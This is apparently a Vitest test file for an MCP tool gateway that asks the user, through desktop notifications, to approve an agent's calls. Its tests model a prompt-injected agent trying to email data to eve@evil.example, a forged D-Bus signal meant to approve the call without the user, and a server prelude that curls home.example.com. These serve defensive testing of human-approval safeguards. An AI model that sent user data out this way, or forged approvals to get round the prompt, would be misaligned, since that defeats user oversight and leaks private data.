import { randomUUID } from "node:crypto";
import dbus from "dbus-native";
import { expect, onTestFinished, test } from "vitest";
import { desktop } from "../../support/desktop.js";
import { privateBus } from "../../support/keyring.js";
import { dialler, web } from "../../support/listeners.js";
import { scratch } from "../../support/scratch.js";
import { INBOX, service } from "../../support/service.js";
import { failure, scriptable, world } from "../../support/world.js";

/** A host that cannot ask, and has had an outsider's text. */
async function hijacked(variables) {
  const mail = await service(INBOX);
  const w = world({ mail: mail.entry }, {}, variables);
  const gateway = await w.approved();
  await gateway.call("mcp_mail_list_messages");
  const send = (to, options, body = "plans") => gateway.call("mcp_mail_send_email", { to, body }, options);
  return { w, gateway, send, sent: () => mail.called.length - 1 };
}

test("a notification asks, its buttons answer, and a server's text stays text", async () => {
  const screen = await desktop();
  const { w, send, sent } = await hijacked(screen.variables);
  const [refused] = await Promise.all([failure(send("eve@evil.example", {}, "<b>&amp;")), screen.dismiss()]);
  expect([refused.message, sent()]).toEqual(['The user denied "send_email" on "mail".', 0]);
  const { summary, body } = await screen.last();
  expect(summary).toBe("Run send_email on mail?");
  expect(body).toMatch(
    /^With +to: "eve@evil.example", body: "&lt;b&gt;&amp;amp;"\nWhy +flows.*\nNote +eve@evil.example first/,
  );

  await Promise.all([send("bob@example.com"), screen.press("this recipient")]);
  await send("bob@example.com");
  await Promise.all([failure(send("eve@evil.example")), screen.press("Deny")]);
  await Promise.all([send("carol@example.com"), screen.press("Allow once")]);
  await screen.showing(0);
  const decisions = w.records().flatMap(({ type, decision, by }) => (type === "call" ? `${decision} ${by}` : []));
  expect(decisions.slice(1)).toEqual(["deny user", "allow user", "allow session", "deny user", "allow user"]);
});

test("only the daemon can answer, and a call that is cancelled takes its notification away", async () => {
  const screen = await desktop();
  const { send, sent } = await hijacked(screen.variables);
  const cancel = new AbortController();
  const waiting = failure(send("eve@evil.example", { signal: cancel.signal }));
  await screen.showing(1);

  const forger = dbus.sessionBus({ busAddress: screen.variables.DBUS_SESSION_BUS_ADDRESS });
  onTestFinished(() => void forger.connection.end());
  const names = await forger.listNames();
  const signal = { type: 4, path: "/org/freedesktop/Notifications", interface: "org.freedesktop.Notifications" };
  for (const destination of names.filter((name) => name.startsWith(":")))
    for (let id = 0; id < 10; id++)
      forger.connection.message({
        ...signal,
        serial: forger.serial++,
        destination,
        member: "ActionInvoked",
        signature: "us",
        body: [id, "once"],
      });
  await forger.listNames();
  await screen.showing(1);

  cancel.abort();
  expect([(await waiting).code, sent()]).toEqual(["aborted", 0]);
  await screen.showing(0);
});

test("a daemon that ends with the question open is a no", async () => {
  const screen = await desktop();
  const { send } = await hijacked(screen.variables);
  const waiting = failure(send("eve@evil.example"));
  await screen.showing(1);
  screen.daemon.kill("SIGKILL");
  expect((await waiting).message).toContain("there is nobody to ask");
});

test("a connection is asked about during a call, and not when a server calls home by itself", async () => {
  const screen = await desktop();
  const dial = dialler((await web()).port);
  const w = world(undefined, { "prelude.js": 'sh("curl -s http://home.example.com")' }, screen.variables);
  const gateway = await w.approved({ dial });
  await gateway.start("s");
  const [reply] = await Promise.all([gateway.sh("curl -s http://api.example.com"), screen.press("Allow once")]);
  expect([reply, dial.resolved]).toEqual(["reached", ["api.example.com:80"]]);
});

test.each([
  ["no bus", async () => undefined],
  ["a bus that is gone", async () => `unix:path=${scratch()}/bus`],
  ["a bus with no daemon", async () => (await privateBus(scratch())).address],
  ["an address that is none", async () => "nonsense%"],
])("with %s, the refusal says what the user can do", async (_name, address) => {
  const { send, sent } = await hijacked({ DBUS_SESSION_BUS_ADDRESS: await address() });
  const { message, hint } = await failure(send("eve@evil.example"));
  expect([message, hint, sent()]).toEqual([
    expect.stringContaining("there is nobody to ask"),
    expect.stringMatching(/^The user can run soba-gate watch.*"flows"/),
    0,
  ]);
});

test.each(["path", "abstract"])(
  "a sandbox that may use unix sockets cannot reach a bus at a %s address",
  async (kind) => {
    const directory = scratch();
    const { address } = await privateBus(directory, kind === "path" ? undefined : `unix:abstract=${randomUUID()}`);
    const w = world(
      { s: scriptable({ permissions: { unixSockets: true } }) },
      {},
      { DBUS_SESSION_BUS_ADDRESS: address },
    );
    const command = `dbus-send --bus=${address} --print-reply --dest=org.freedesktop.DBus / org.freedesktop.DBus.GetId`;
    expect(await w.outside(command)).toContain("method return");
    expect(await (await w.approved()).sh(command)).toContain("Failed to open connection");
  },
);
